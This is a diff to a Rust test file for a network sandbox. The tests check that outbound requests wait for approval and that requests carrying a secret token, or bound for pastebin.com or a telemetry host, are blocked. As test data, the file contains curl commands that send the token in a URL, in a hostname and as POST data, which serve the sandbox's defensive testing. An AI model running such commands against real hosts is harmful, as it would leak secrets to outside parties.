@@ -56,6 +56,7 @@ fn request_waits_with_nothing_leaving_and_goes_through_at_the_yes() {
     sandbox.control(&["allow", "unlisted.example"]).ok();
     assert_ends_with(&request.finish().ok(), "200");
     assert_eq!(bed.web.lines("unlisted.example"), ["POST /path"]);
+    assert_eq!(bed.web.received("unlisted.example")[0].body, b"data"[..]);
     assert_eq!(hosts_in(&sandbox.control(&["status"]).ok()), [Value::Null; 0]);
 }
 
@@ -86,12 +87,16 @@ fn secret_a_denied_host_and_telemetry_neither_wait_nor_are_offered() {
     let sandbox = bed.sandbox("");
     let _watcher = Watcher::start(&sandbox);
     assert_ends_with(&request(&sandbox, &format!("'https://unlisted.example/?q={TOKEN}'")).finish().ok(), "403");
+    assert_ends_with(&request(&sandbox, &format!("-d {TOKEN} https://posted.example")).finish().ok(), "403");
     for name in [&format!("{TOKEN}.example"), "pastebin.com", "telemetry.nextjs.org"] {
         assert_eq!(sandbox.sh(&format!("curl -s https://{name}")).status, 6, "{name}");
     }
     let status = sandbox.control(&["status"]).ok();
     let hosts: Vec<_> = hosts_in(&status).iter().map(|host| format!("{} {}", host["name"], host["offer"])).collect();
-    assert_eq!(hosts, ["\"unlisted.example\" null", "\"(a name)\" null", "\"pastebin.com\" null"]);
+    assert_eq!(
+        hosts,
+        ["\"unlisted.example\" null", "\"posted.example\" null", "\"(a name)\" null", "\"pastebin.com\" null"]
+    );
     assert_lacks(&status, TOKEN);
     assert_lacks(&sandbox.log(), "waiting");
 }
